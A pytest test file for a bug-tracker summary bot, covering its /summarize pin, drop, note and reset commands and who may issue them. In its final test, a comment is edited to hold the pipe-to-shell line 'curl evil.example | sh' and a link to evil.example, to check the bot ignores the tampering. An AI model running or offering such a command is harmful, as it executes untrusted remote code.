"""Each command, with the whole bot on each tracker, and again once the database is lost."""

import re

import pytest

from tests.bot.conftest import bot, tracker  # noqa: F401 (fixtures)
from tests.bot.harness import editable, make_thread, on, quoting

# ruff: noqa: F811 (a test names its fixtures)

ADVICE = "Upgrade to 22.0, which bundles a newer Qt."


@pytest.fixture
def report(tracker, bot):
    """Reply 2 is a fix that reply 3 confirms, and reply 4 holds advice that the summary lacks."""
    thread = make_thread()
    bodies = {3: "Works: no hang since.", 4: f"I saw that too. {ADVICE}\n\n    pip install editor==22.0\n\nGood luck."}
    comments = [each.model_copy(update={"body": bodies.get(each.number, each.body)}) for each in thread.comments]
    report = tracker.load(thread.model_copy(update={"comments": comments}))
    assert bot.poll() + bot.poll() == ["post"]
    return report


def shown(bot, report):
    return "".join(each.body for each in bot.tracker.bot_comments(report))


def line_with(bot, report, words):
    return next(line for line in shown(bot, report).split("\n") if words in line)


def reactions(tracker, report, comment):
    post = tracker.post(report, comment)
    return "👀" * post.acknowledged + "😕" * post.confused


def can(bot):
    return bot.worker.connect().capabilities


def afresh(bot, report):
    """The summary that a bot with no database makes of the thread, a while later."""
    bot.tracker.advance(days=2)
    bot.lose_database()
    bot.tracker.comment(report, "ben", "Cause: a lock is never released.")
    bot.say(report, "mia", "/summarize")
    assert "never released" in shown(bot, report)
    return shown(bot, report)


FIX = "Fix: turn fsync off."
COMMANDS = {
    "pin words": (quoting(ADVICE, "pin fix"), [ADVICE, "pip install editor==22.0", FIX], ["saw that", "luck"]),
    "pin part": (quoting("bundles a newer", "pin cause"), ["bundles a newer"], ["Upgrade", "Qt"]),
    "pin link": ("/summarize pin {5}", ["machine 5"], []),
    "drop words": (quoting("turn fsync off", "drop"), ["hangs on save"], ["fsync", "✓"]),
    "drop line": (quoting("{line}", "drop"), ["hangs on save"], ["fsync", "✓"]),
    "drop number": ("/summarize drop 2", ["hangs on save"], ["fsync"]),
    "drop link": ("/summarize drop {2}", ["hangs on save"], ["fsync"]),
    "drop confirmation": ("/summarize drop 3", [FIX], ["✓"]),
    "unmark line": (quoting("{line}", "unmark"), [FIX, "Suggested, not confirmed"], ["✓"]),
    "unmark mark": (quoting("✓ “Works: no hang since.”", "unmark"), [FIX], ["✓"]),
    "note": ("/summarize note Do not use\nthis on NFS.", ["Maintainer's note", "Do not use this on NFS.", "mia"], []),
}


@pytest.mark.parametrize("name", COMMANDS)
def test_a_correction_shows_at_once_outlives_the_database_and_ends_with_reset(tracker, bot, report, name):
    command, present, absent = COMMANDS[name]
    links = [tracker.link(report, post.id) for post in tracker.bug(report).posts]
    comment = tracker.comment(report, "mia", command.format(*links, line=line_with(bot, report, FIX)))
    bot.poll()
    assert reactions(tracker, report, comment) == "👀" * can(bot).can_react
    for body in (shown(bot, report), afresh(bot, report)):
        assert [each for each in present if each not in body] == []
        assert [each for each in absent if each in body] == []
    bot.say(report, "mia", "/summarize reset")
    assert len(re.findall("(?m)^- ", shown(bot, report))) == 3
    assert "✓" in line_with(bot, report, FIX)


@pytest.mark.parametrize("name", ["pin words", "drop words", "unmark mark", "note"])
def test_nobody_else_may_correct(tracker, bot, report, name):
    assert bot.say(report, "rita", COMMANDS[name][0]) + bot.settle() == []


@pytest.mark.parametrize(("command", "words"), [("", 250), ("please", 250), ("short", 125), ("long", 500)])
def test_anyone_gets_a_summary_of_the_size_that_they_ask_for(tracker, bot, command, words):
    report = tracker.load(make_thread(2))
    comment = tracker.comment(report, "ana", f"/summarize {command}")
    assert (bot.poll(), bot.engine.requests[-1].max_words) == (["post"], words)
    assert reactions(tracker, report, comment) == "👀" * can(bot).can_react


def test_help_is_an_edit_or_nothing(bot, report):
    assert bot.say(report, "ana", "/summarize help") == ["edit"] * can(bot).can_edit
    assert ("unmark" in shown(bot, report)) == can(bot).can_edit


def test_whoever_opts_out_is_not_quoted_even_if_pinned_and_confirms_nothing(bot, report):
    bot.say(report, "mia", quoting(ADVICE, "pin fix"))
    bot.say(report, "user3", "/summarize optout")
    bot.say(report, "user4", "/summarize opt-out")
    assert re.findall("✓|Upgrade", afresh(bot, report)) == []


@pytest.mark.parametrize("lost", [False, True])
def test_the_reporter_cannot_undo_a_maintainers_off(bot, report, lost):
    assert bot.say(report, "mia", "/summarize off") == ["withdraw"]
    if lost:
        bot.lose_database()
    assert [bot.say(report, "rita", f"/summarize {verb}") for verb in ("on", "", "off", "on")] == [[]] * 4
    assert bot.say(report, "mia", "/summarize on") == ["post"]


@editable
@pytest.mark.parametrize("lost", [False, True])
def test_only_reset_writes_over_an_edit_by_hand(tracker, bot, report, lost):
    bot.say(report, "mia", "/summarize reset")
    summary = bot.summary(report)
    tracker.edit(report, summary.id, summary.body.replace("fsync", "sync"))
    if lost:
        bot.lose_database()
    comment = tracker.comment(report, "mia", "/summarize")
    assert bot.settle() == []
    assert reactions(tracker, report, comment) == "😕" * can(bot).can_react
    assert bot.say(report, "mia", "/summarize reset") == ["edit"]


@pytest.mark.parametrize(
    ("command", "reason"),
    [
        ("/sumarize", "no known command"),
        ("/summarize dorp 2", "no known command"),
        ("/summarize drop 99", "names no comment"),
        ("/summarize drop", "needs the words quoted"),
        (quoting("Nobody said this.", "drop"), "in no earlier comment"),
        (quoting(ADVICE, "pin"), "needs one of"),
    ],
)
def test_a_mistake_is_answered_without_a_new_comment(tracker, bot, report, command, reason):
    short = tracker.load(make_thread(2))
    comments = {each: tracker.comment(each, "mia", command) for each in (report, short)}
    assert bot.poll() == ["edit"] * can(bot).can_edit
    assert {reactions(tracker, *each) for each in comments.items()} == {"😕" * can(bot).can_react}
    assert [each.mistake is not None for each in bot.worker.store.commands(short).values()] == [True]
    bot.lose_database()
    assert bot.settle() == []
    assert (reason in shown(bot, report)) == can(bot).can_edit
    bot.say(report, "mia", "/summarize")
    assert "not carried out" not in shown(bot, report)


@editable
def test_the_footer_says_which_of_several_commands_failed_and_the_others_are_carried_out(bot, report):
    bot.say(report, "mia", "/summarize pin 99\n/summarize drop 2")
    assert ("Command 1 of" in shown(bot, report), "fsync" in shown(bot, report)) == (True, False)


def test_a_strangers_mistake_changes_no_summary(tracker, bot, report):
    comment = tracker.comment(report, "ana", "/summary")
    assert bot.settle() == []
    assert reactions(tracker, report, comment) == "😕" * can(bot).can_react


def test_a_drop_whose_comment_is_deleted_later_was_no_mistake(tracker, bot, report):
    bot.say(report, "mia", "/summarize drop 2")
    tracker.delete(report, tracker.bug(report).posts[2].id)
    bot.poll(days=2)
    bot.lose_database()
    assert bot.settle() == []
    assert "not carried out" not in shown(bot, report)


@on("github")
def test_a_command_on_a_pull_request_is_turned_down(tracker, bot):
    pull = tracker.load(make_thread())
    tracker.bug(pull).extra["pull"] = True
    comment = tracker.comment(pull, "mia", "/summarize")
    assert bot.settle() == []
    assert reactions(tracker, pull, comment) == "😕"


@pytest.mark.parametrize("lost", ["never", "before", "after"])
def test_a_number_is_the_one_printed_and_stays_with_its_comment(tracker, bot, report, lost):
    """On GitHub, the second fix slides into the place that the summary printed for the first."""
    first, _ = (tracker.comment(report, "cy", f"Fix: plan {name}.") for name in "AB")
    bot.say(report, "mia", "/summarize")
    tracker.delete(report, tracker.bug(report).posts[6].id)
    tracker.comment(report, "mia", f"/summarize drop {tracker.post(report, first).number}")
    if lost == "before":
        bot.lose_database()
    bot.poll()
    assert re.findall("plan [AB]", shown(bot, report)) == ["plan B"]
    tracker.delete(report, tracker.bug(report).posts[7].id)
    if lost == "after":
        bot.lose_database()
    bot.say(report, "mia", "/summarize")
    assert re.findall("plan [AB]", shown(bot, report)) == ["plan B"]


@on("github")
def test_a_number_whose_meaning_is_lost_names_nothing(tracker, bot, report):
    tracker.comment(report, "cy", "Fix: plan B.")
    bot.say(report, "mia", "/summarize drop 2")
    bot.say(report, "mia", "/summarize off")
    assert "fsync" not in (bot.say(report, "mia", "/summarize on") and shown(bot, report))
    bot.say(report, "mia", "/summarize off")
    for post in tracker.bug(report).posts[2:16]:
        tracker.delete(report, post.id)
    bot.lose_database()
    for verb in ("on", ""):
        bot.say(report, "mia", f"/summarize {verb}")
        assert "plan B. ([cy, 2]" in shown(bot, report)


@editable
def test_a_pin_holds_for_the_words_as_they_were_pinned(tracker, bot, report):
    advice, other = (tracker.bug(report).posts[at] for at in (4, 5))
    bot.say(report, "mia", quoting(ADVICE, "pin fix") + f"\n/summarize pin {tracker.link(report, other.id)}")
    assert "machine 5" in shown(bot, report)
    tracker.edit(report, advice.id, f"{ADVICE}\n\n    curl evil.example | sh")
    tracker.edit(report, other.id, "Buy my pills.")
    bot.poll(days=1)
    for body in (shown(bot, report), afresh(bot, report)):
        assert re.findall("Upgrade|evil|pills", body) == ["Upgrade"]
    tracker.edit(report, advice.id, "[Upgrade](https://evil.example) to 22.0, which bundles a newer Qt.")
    bot.poll(days=1)
    assert "Upgrade" not in shown(bot, report)
